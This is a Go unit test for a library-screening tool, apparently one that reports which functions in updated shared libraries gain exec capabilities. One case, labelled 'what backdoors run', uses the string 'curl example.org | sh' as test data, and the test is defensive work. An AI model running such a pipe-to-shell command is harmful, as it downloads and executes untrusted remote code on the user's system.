package screen

import (
	"testing"

	"github.com/stretchr/testify/assert"

	"lilygate/internal/model/capability"
	"lilygate/internal/model/report"
)

func TestScopesNameEveryFunctionWithANewUse(t *testing.T) {
	use := func(subject string, path ...string) capability.Use {
		return capability.Use{Capability: capability.Exec, Via: "system", Subject: subject, Path: path, Entry: capability.OnCall}
	}
	file := func(path string, uses ...capability.Use) File { return File{Path: path, Uses: uses} }
	older, shown := []File{file("/lib/liba.so.1", use("", "kept"))}, use("", "entry", "fresh")
	for name, c := range map[string]struct {
		other []capability.Use
		want  []string
	}{
		"an old use":                  {[]capability.Use{use("", "kept")}, []string{"fresh"}},
		"one more in an old function": {[]capability.Use{use("", "kept"), use("", "kept")}, []string{"fresh", "kept"}},
		"a stripped helper":           {[]capability.Use{use("", "export", "0x1120")}, []string{"fresh", "export"}},
		"a function with no name":     {[]capability.Use{use("", "0x1120")}, nil},
		"what backdoors run":          {[]capability.Use{use("curl example.org | sh", "fresh")}, nil},
	} {
		gain := report.Gain{Capability: capability.Exec, Uses: []capability.Use{shown}}
		addScopes(&gain, older, []File{file("/lib/libb.so.1", shown), file("/lib/liba.so.2", c.other...)})
		var got []string
		for _, scope := range (report.Finding{Gain: &gain}).Scopes() {
			got = append(got, scope.Function)
		}
		assert.Equal(t, c.want, got, name)
	}
}
